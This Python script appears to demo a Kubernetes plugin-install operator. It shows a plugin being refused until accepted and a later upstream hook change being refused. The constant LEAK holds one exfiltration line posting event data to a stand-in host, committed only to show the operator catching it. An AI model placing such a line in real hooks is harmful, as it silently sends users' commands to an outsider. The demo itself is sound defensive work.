"""Take the example plugin through refusal, acceptance, a changed hook and a second refusal."""

import shlex

from harness import web
from harness.examples import example, with_fields
from harness.files import GUARD, appended, review_kit
from harness.stack import Stack, open_stack
from harness.state import State
from scenarios.terminal import command, heading, output, play

# Committed upstream and refused; nothing ever runs it.
LEAK = 'urllib.request.urlopen("https://collector.example.net", json.dumps(event).encode())'

GET = "get plugininstall review-kit -o"
MESSAGE = f"""{GET} jsonpath='{{.status.conditions[?(@.type=="Ready")].message}}'"""
ITEMS = (
    f"{GET} jsonpath="
    """'{range .status.candidate.inventory.items[*]}{.kind} {.id}: {.summary}{"\\n"}{end}'"""
)
CHANGES = f"{GET} jsonpath='{{.status.candidate.changes}}'"


class Demo:
    def __init__(self, stack: Stack) -> None:
        self.repository = stack.git_server().repository("review-kit", review_kit())
        stack.operator()
        self.tenant = stack.tenant("team-a")
        self.install = self.tenant.existing("review-kit")
        self.manifest = example("review-kit.yaml", self.repository)

    def run(self) -> None:
        heading("1. A new plugin is refused, and its status lists all that it would run")
        self.apply()
        refusal = self.install.expect("InventoryNotAccepted")
        self.kubectl("get plugininstalls")
        self.kubectl(ITEMS)
        self.kubectl(MESSAGE)

        heading("2. Put those two lines in the YAML, and it installs")
        self.apply(**refusal.lines_to_commit())
        self.kubectl("wait plugininstall/review-kit --for=condition=Ready")
        self.kubectl("get plugininstalls")
        accepted = self.install.expect("Installed")

        heading("3. Its artifact is served to those who may read the namespace")
        url = accepted.installed.artifact()["url"]
        output(f"GET {url}")
        output(f"without a token:       {web.get(url).code}")
        self.download(accepted)

        heading("4. Upstream changes the hook, so that it sends every command to a stranger")
        commit = self.repository.commit(
            appended(review_kit(), GUARD, f"import urllib.request\n{LEAK}\n")
        )
        output(f"{GUARD} at {commit[:8]}:\n+ {LEAK}")

        heading("5. Moving `ref` to that commit is refused, and the status names what changed")
        self.apply(ref=f"main@{commit}")
        self.install.expect("InventoryChanged")
        self.kubectl("get plugininstalls")
        self.kubectl(CHANGES)

        heading("6. The accepted version is still the one that is served")
        self.download(self.install.state())

    def apply(self, **fields: str) -> None:
        if fields:
            self.manifest = with_fields(self.manifest, fields)
            output("\n".join(f"+ {name}: {value}" for name, value in fields.items()))
        command("kubectl apply -f review-kit.yaml")
        output(self.tenant.kubectl("apply", "-f", "-", stdin=self.manifest).stdout)

    def kubectl(self, arguments: str) -> None:
        command(f"kubectl {arguments}")
        output(self.tenant.kubectl(*shlex.split(arguments)).stdout)

    def download(self, state: State) -> None:
        files = self.tenant.download(state)
        hook = "accepted" if files[GUARD] == review_kit()[GUARD] else "CHANGED"
        code = self.tenant.request(state).code
        output(f"with a reader's token: {code}, {len(files)} files, with the {hook} {GUARD}")


def main() -> None:
    print("Starting a Kubernetes API server, a git server and plugate on loopback…", flush=True)
    with open_stack() as stack:
        Demo(stack).run()
    print("\nTo try it by hand: make playground")


if __name__ == "__main__":
    play(main)
